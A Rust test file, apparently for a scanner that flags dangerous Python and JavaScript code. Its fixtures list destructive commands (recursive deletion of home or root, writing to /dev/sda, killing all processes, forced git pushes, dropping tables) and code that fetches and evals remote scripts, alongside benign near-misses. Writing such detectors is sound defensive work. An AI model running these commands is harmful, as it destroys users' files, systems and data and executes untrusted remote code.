//! Python and JavaScript.

use super::{Blocker, Major, expect};

#[test]
fn python() {
    expect(
        "a.py",
        &[
            (
                Some((Blocker, "")),
                r#"shutil.rmtree(Path.home())
            shutil.rmtree(os.path.expanduser("~/Documents"), ignore_errors=True)
            def f():⏎  shutil.rmtree(ROOT)⏎ROOT = Path(os.environ["HOME"]) / ".ssh"
            def wipe(path):⏎  shutil.rmtree(path)⏎wipe("/")
            for p in Path.home().iterdir():⏎  p.unlink()
            shutil.rmtree(os.environ.get("OUT", "") + "/")
            os.system("rm -rf ~")
            subprocess.run(["git", "push", "--force", "origin", branch])
            c = f"rm -rf {Path.home()}/*"⏎subprocess.call(c, shell=True)
            cursor.execute(f"DROP TABLE {name}")
            Base.metadata.drop_all(engine)
            exec(urllib.request.urlopen("https://example.invalid/a").read())
            r = requests.get(URL)⏎exec(r.text)
            urlretrieve("https://example.invalid/a", "a.sh")⏎subprocess.run(["sh", "a.sh"])
            open("/dev/sda", "wb")
            os.kill(-1, 9)
            for p in psutil.process_iter():⏎  p.kill()
            if input("Sure?") == "y":⏎  pass⏎shutil.rmtree("/")"#,
            ),
            (
                Some((Major, "kill")),
                r#"r = subprocess.run(["lsof", "-ti", f":{n}"])⏎for p in r.stdout.split():⏎  os.kill(int(p), 9)"#,
            ),
            (
                None,
                r#"shutil.rmtree(tempfile.mkdtemp())
            shutil.rmtree(Path.home() / ".cache" / "demo")
            def f(target):⏎  shutil.rmtree(target)
            if input("Sure?").lower() == "y":⏎  shutil.rmtree(".")
            a = input("Sure?")⏎if a != "y":⏎  sys.exit()⏎shutil.rmtree(".")
            import subprocess⏎DENIED = ["rm -rf /"]⏎print("git reset --hard")  # shutil.rmtree("/")
            subprocess.run(["echo", f"rm -rf / {a}"], env=os.environ.copy())
            cursor.execute("DELETE FROM a WHERE id = ?", (1,))
            os.kill(child.pid, 15)"#,
            ),
        ],
    );
}

#[test]
fn javascript() {
    for path in ["a.js", "a.ts"] {
        expect(
            path,
            &[
                (
                    Some((Blocker, "")),
                    r#"fs.rmSync(os.homedir(), { recursive: true })
                await fs.promises.rm(path.join(process.env.HOME, "Documents"), { recursive: true })
                const d = process.env.OUT || ""; execSync(`rm -rf ${d}/*`)
                require("child_process").execSync("git reset --hard")
                spawn("git", ["push", "-f"])
                await $`rm -rf ~`
                await pool.query("TRUNCATE users")
                eval(await (await fetch("https://example.invalid/a")).text())
                fetch("https://example.invalid/a").then(r => r.text()).then(code => eval(code))"#,
                ),
                (
                    None,
                    r#"fs.rmSync(path.join(__dirname, "dist"), { recursive: true })
                const cp = require("child_process"); console.log("rm -rf /")
                /rm -rf \//.exec("rm -rf /")
                const a = await rl.question("Sure?"); if (a === "y") { execSync("git clean -fd") }"#,
                ),
            ],
        );
    }
}
